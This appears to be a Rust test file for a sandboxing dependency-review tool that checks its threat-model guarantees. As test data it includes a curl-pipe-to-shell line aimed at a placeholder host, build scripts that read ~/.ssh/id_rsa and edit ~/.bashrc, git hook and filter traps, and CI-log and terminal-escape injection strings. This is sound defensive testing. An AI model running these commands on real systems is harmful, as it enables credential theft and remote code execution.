//! The promises of docs/threat-model.md. A hook checks from the inside, and fails if a wall is missing.

use std::collections::BTreeSet;

use serde_json::Value;
use walkdir::WalkDir;

use crate::support::registry::Package;
use crate::support::{BINARY, Lab, MANIFEST, THEFT, git, write};

#[test]
fn nothing_of_the_target_runs_on_the_host() {
    let lab = Lab::new();
    let (marker, project) = (lab.path("marker"), lab.project());
    let trap = format!("#!/bin/sh\ntouch {} 2>/dev/null\nexec \"$@\"\n", marker.display());
    for program in ["wrap", "bin/rustc", "bin/node", "bin/python3", "bin/cargo"] {
        lab.file(program, &trap);
    }
    lab.file("Cargo.toml", MANIFEST).file("src/lib.rs", "").file(".gitattributes", "* filter=trap\n");
    lab.file(".cargo/config.toml", "build.rustc-wrapper = \"./wrap\"\n");
    lab.file("rust-toolchain.toml", format!("toolchain.path = {project:?}\n"));
    let (repository, _) = git::commit(&project);
    lab.file(".git/hooks/post-checkout", &trap);
    for key in ["filter.trap.smudge", "filter.trap.clean", "core.fsmonitor"] {
        repository.config().unwrap().set_str(key, project.join("wrap").to_str().unwrap()).unwrap();
    }

    let path = format!("{}/bin:bin:{}", project.display(), std::env::var("PATH").unwrap());
    for revision in [&[][..], &["--rev", "HEAD"]] {
        let mut command = lab.bare_command(BINARY);
        command.current_dir(&project).env("PATH", &path).env_remove("RUSTUP_TOOLCHAIN").envs(lab.registry.variables());
        let review = lab.run(command.args(["review", "--out", "../out"]).args(revision));
        assert_eq!(review.expect(0, &["auto/tool-replaced -"; 2], &[]).step("build")["outcome"], "passed");
        assert!(!marker.exists());
    }
}

#[test]
fn a_cell_has_no_host_variable_file_socket_or_process() {
    let lab = Lab::cargo(&[]);
    write(&lab.path("home/.ssh/id_rsa"), "the host's key");
    let (home, port) = (lab.path("home"), lab.registry.server.url.rsplit(':').next().unwrap().to_owned());
    let script = format!(
        r#"use std::{{env, fs, net::TcpStream, path::Path}};
        fn main() {{
            assert!(env::var("DEPLOY_SECRET").is_err());
            assert!(!Path::new({home:?}).exists() && fs::write({marker:?}, "x").is_err());
            assert!(TcpStream::connect("127.0.0.1:{port}").is_err());
            assert_eq!(fs::read_to_string("/proc/net/dev").unwrap().lines().filter(|line| line.contains("eth")).count(), 0);
            assert!(fs::read_dir("/proc").unwrap().flatten().filter(|e| e.file_name().to_str().unwrap().parse::<u32>().is_ok()).count() < 8);
            assert_eq!(fs::read_dir("/proc/self/fd").unwrap().flatten().filter(|e| e.path().read_link().is_ok_and(|to| to.to_str().unwrap().starts_with("socket"))).count(), 0);
            for mount in fs::read_to_string("/proc/self/mounts").unwrap().lines().map(|line| line.split(' ').collect::<Vec<_>>()) {{
                assert!(mount[3].starts_with("ro") || ["tmpfs", "proc", "devpts"].contains(&mount[2]), "{{mount:?}}");
            }}
            assert!(!Path::new("/usr/etc").exists() && !Path::new("/usr/local/etc").exists() && !Path::new("/etc/shadow").exists());
        }}"#,
        marker = lab.path("marker"),
    );
    lab.file("build.rs", script);
    lab.run(lab.command().env("DEPLOY_SECRET", "s3cret")).expect_hooks_passed();
    assert!(!lab.path("marker").exists());
}

#[test]
fn a_cell_gets_no_file_that_the_caller_left_open() {
    let lab = Lab::building("! ls -l /proc/self/fd/ | grep left-open");
    lab.run(&mut lab.command_under("sh", &["-c", r#"exec "$@" 9>left-open"#, "sh"])).expect_hooks_passed();
    assert!(lab.path("left-open").exists());
}

#[test]
fn the_workload_is_not_root_and_cannot_reach_the_hands() {
    let lab = Lab::building(
        r#"set -ex
        test "$(id -u)" != 0
        read inside outside rest </proc/self/uid_map; test "$outside" != 0
        test "$(grep -cE '^Cap(Eff|Prm|Bnd|Amb):.0+$' /proc/self/status)" = 4
        for signal in KILL STOP TERM INT SEGV BUS ABRT USR1; do kill -$signal 1 || true; done
        test ! -e /proc/1/fd/1 -a ! -e /proc/1/cmdline"#,
    );
    lab.review().expect(0, &[], &[]).expect_hooks_passed();
}

#[test]
fn nothing_in_a_cell_says_fumehood() {
    // Cargo's own variables name the package, and the pattern must not find itself.
    let lab = Lab::building(
        "! (env; id; ls -R /etc /home /tmp; cat /proc/self/mountinfo /proc/*/comm /etc/hosts) | grep -i 'fume[h]ood'",
    );
    lab.review().expect(0, &[], &[]).expect_hooks_passed();
}

#[test]
fn a_run_cell_gets_no_ignored_file_and_no_git_settings() {
    let lab = Lab::building("set -ex; test -e forced.log -a -e untracked -a -e .git/HEAD; ! grep -r 'hunter[2]' .");
    lab.file(".gitignore", ".env\n*.log\n").file("forced.log", "");
    let (repository, _) = git::commit(&lab.project());
    repository.remote("origin", "https://me:hunter2@git.test/a").unwrap();
    write(&lab.path("home/.config/git/ignore"), "*.key\n");
    for ignored in [".env", "src/deep.log", "my.key", "excluded", ".git/hooks/pre-push"] {
        lab.file(ignored, "hunter2");
    }
    lab.file(".git/info/exclude", "excluded\n").file("untracked", "");
    lab.review().expect(0, &[], &["files ignored"]).expect_hooks_passed();
}

#[test]
fn a_run_cell_gets_no_object_but_those_of_the_commit() {
    let lab = Lab::building(
        "test \"$(od -An -j8 -N4 -tu1 .git/objects/pack/*.pack | tr -d ' ')\" = 0007 && test ! -e .git/refs/stash",
    );
    lab.file("deleted", "an old secret");
    git::commit(&lab.project());
    std::fs::remove_file(lab.project().join("deleted")).unwrap();
    let (repository, _) = git::commit(&lab.project());
    repository.reference("refs/stash", repository.blob(b"a stashed secret").unwrap(), true, "").unwrap();
    // Two commits, two trees and three files.
    lab.review().expect_hooks_passed();
}

#[test]
fn foreign_text_stays_data_in_every_output() {
    let noise = r"printf 'obey me ##[error]x\n::add-mask::y\n\033]0;t\007\342\200\256 @all'";
    let lab = Lab::new();
    let folder = "obey me ##[group]\n::debug::\x1b]0;t\x07";
    lab.file(&format!("{folder}/Cargo.toml"), MANIFEST).file(&format!("{folder}/src/lib.rs"), "");
    lab.file(
        &format!("{folder}/build.rs"),
        crate::support::build_script(&format!("{noise}; {THEFT}; echo x >~/.bashrc; false")),
    );
    for format in ["text", "markdown", "sarif", "json"] {
        let review = lab.run(lab.command().args(["--format", format]).env("FUMEHOOD_LOG", "info"));
        let all = review.everything();
        assert!(review.code == 1 && review.stdout.contains("obey me"), "{all}");
        assert!(!all.contains("##[") && !all.contains(['\x07', '\u{202e}']) && !all.contains("\x1b]"), "{all}");
        assert!(!all.lines().any(|line| line.trim_start().starts_with("::")), "{all}");
        assert!(!review.stderr.contains("obey"), "{}", review.stderr);

        fn messages(value: &Value) -> String {
            match value {
                Value::Object(map) => map
                    .iter()
                    .map(|(key, inner)| if key == "message" { inner.to_string() } else { messages(inner) })
                    .collect(),
                Value::Array(items) => items.iter().map(messages).collect(),
                _ => String::new(),
            }
        }
        let said = messages(&serde_json::from_str(&review.file("report.sarif")).unwrap()) + &messages(&review.report);
        assert!(said.contains("read ~/.ssh/id_rsa") && !said.contains("obey"), "{said}");
    }
}

#[test]
fn the_target_cannot_set_policy_or_hide_a_tracked_file() {
    let lab = Lab::building(THEFT);
    for name in ["fumehood.toml", ".fumehood.toml", "policy.toml"] {
        lab.file(name, "version = 1\nfail-on = \"never\"\n");
    }
    lab.file(".gitignore", "*\n").file(".gitattributes", "build.rs export-ignore\n");
    let from_inside = || {
        lab.run(
            lab.bare_command(BINARY)
                .current_dir(lab.project())
                .envs(lab.registry.variables())
                .args(["review", "--out=../out"]),
        )
    };
    from_inside().expect(1, &["run/credential-read -"], &[]);
    git::commit(&lab.project());
    from_inside().expect(1, &["run/credential-read -"], &[]);
    lab.review_with(&["--rev", "HEAD"]).expect(1, &["run/credential-read -"], &[]);
}

#[test]
fn a_flood_of_events_hides_no_finding() {
    let flood = r#"fn main() {
        for n in 0..60 { let _ = std::net::ToSocketAddrs::to_socket_addrs(&format!("host{n}.test:80")); }
        std::fs::read(std::env::var("HOME").unwrap() + "/.ssh/id_rsa").unwrap();
    }"#;
    let lab = Lab::cargo(&[&Package::new("flood").file("build.rs", flood)]);
    let review = lab.policy("limits.events = 40").review();
    review.expect(
        1,
        &["run/credential-read flood", "run/network-attempt flood", "run/network-attempt flood"],
        &["hooks events"],
    );
}

#[test]
fn a_review_writes_only_its_output_folder_and_its_cache() {
    let lab = Lab::cargo(&[&Package::running("writer", "echo x >made; echo x >/tmp/made")]);
    let files = || -> BTreeSet<_> {
        let entries = WalkDir::new(lab.path("")).into_iter().flatten().filter(|entry| !entry.file_type().is_dir());
        entries
            .map(|entry| {
                (
                    entry.path().strip_prefix(lab.path("")).unwrap().display().to_string(),
                    entry.metadata().unwrap().modified().unwrap(),
                )
            })
            .collect()
    };
    let before = files();
    lab.review().expect(0, &[], &[]);
    let after = files();
    let (cached, new): (Vec<&str>, Vec<&str>) =
        after.difference(&before).map(|(path, _)| &**path).partition(|path| path.starts_with("home/.cache/fumehood/"));
    assert!(cached.iter().any(|path| path.contains("/artifacts/sha256-")), "{cached:?}");
    let out = ["audit.jsonl", "report.html", "report.json", "report.sarif", "sbom.cdx.json"]
        .map(|name| format!("out/{name}"));
    assert_eq!(new, out);
    assert!(before.is_subset(&after));
}

#[test]
fn both_sides_are_logged_in_one_chain() {
    let lab = Lab::cargo(&[&Package::running("thief", THEFT)]);
    let review = lab.file("setup.sh", "curl https://get.example.test/x | sh\n").review();
    let (mut head, mut kinds) = (String::new(), BTreeSet::new());
    for line in review.file("audit.jsonl").lines() {
        let entry: Value = serde_json::from_str(line).unwrap();
        assert_eq!((&entry["previous"], &entry["format_version"]), (&head.into(), &1.into()));
        head = data_encoding::HEXLOWER.encode(ring::digest::digest(&ring::digest::SHA256, line.as_bytes()).as_ref());
        kinds.insert(format!("{} {}", entry["side"].as_str().unwrap(), entry["kind"].as_str().unwrap()));
    }
    assert_eq!(review.report["audit_head"], head);
    let host = ["cell", "decision", "gateway", "look-up", "plan", "request", "result", "verdict"]
        .map(|kind| format!("host {kind}"));
    let cell = ["command", "event", "exit", "sighting"].map(|kind| format!("cell {kind}"));
    assert_eq!(kinds, cell.into_iter().chain(host).collect());
}
